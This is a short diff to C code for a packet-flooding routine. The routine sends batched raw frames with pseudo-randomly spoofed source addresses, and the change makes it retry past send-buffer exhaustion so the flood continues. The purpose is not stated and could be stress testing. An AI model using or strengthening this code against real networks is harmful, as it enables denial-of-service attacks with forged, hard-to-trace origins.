@@ -3,11 +3,13 @@
 
 #define _GNU_SOURCE
 #include <arpa/inet.h>
+#include <errno.h>
+#include <sched.h>
 #include <stdint.h>
 #include <string.h>
 #include <sys/socket.h>
 
-enum { BATCH = 64, FRAME = 60, IP_HEADER = 14 };
+enum { BATCH = 64, FRAME = 60, IP_HEADER = 14, MOST_REFUSALS = 1000000 };
 
 static uint32_t scatter(uint32_t number)
 {
@@ -42,16 +44,19 @@ int flood(int packet_socket, const uint8_t *frame, uint32_t first, uint32_t sour
         parts[at] = (struct iovec){memcpy(frames[at], frame, FRAME), FRAME};
         messages[at] = (struct mmsghdr){.msg_hdr = {.msg_iov = &parts[at], .msg_iovlen = 1}};
     }
-    int sent = 0;
+    int sent = 0, refusals = 0;
     while (sent < packets) {
         for (int at = 0; at < BATCH; at++) {
             random = random * 6364136223846793005 + 1442695040888963407;
             set_source(frames[at], scatter(first + ((random >> 32) * sources >> 32)));
         }
         int count = sendmmsg(packet_socket, messages, BATCH, 0);
-        if (count < 0)
+        if (count >= 0)
+            sent += count;
+        else if (errno != ENOBUFS || ++refusals > MOST_REFUSALS)
             break;
-        sent += count;
+        else
+            sched_yield(); /* the receiver has fallen behind */
     }
     return sent;
 }
